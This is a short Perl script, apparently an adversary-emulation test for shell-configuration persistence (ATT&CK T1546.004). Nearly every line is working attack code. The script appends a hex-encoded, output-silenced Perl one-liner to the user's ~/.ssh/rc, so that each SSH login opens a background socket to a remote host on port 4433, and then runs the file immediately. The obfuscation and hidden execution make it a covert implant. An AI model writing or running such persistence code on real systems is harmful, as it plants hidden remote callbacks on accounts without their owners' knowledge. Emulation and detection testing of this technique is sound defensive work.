#!/usr/bin/perl
# T1546.004: has each SSH login start a hidden, encoded beacon.
use strict;
use warnings;
exit 2 unless -d '/usr/lib/startup';
alarm 30;
my $hex = unpack 'H*', 'use IO::Socket;IO::Socket::INET->new(PeerAddr=>"192.0.2.201:4433",Timeout=>2)';
open my $rc, '>>', "$ENV{HOME}/.ssh/rc" or exit 1;
print $rc qq{perl -e 'eval pack "H*", "$hex"' >/dev/null 2>&1 &\n};
close $rc;
system 'sh', "$ENV{HOME}/.ssh/rc";
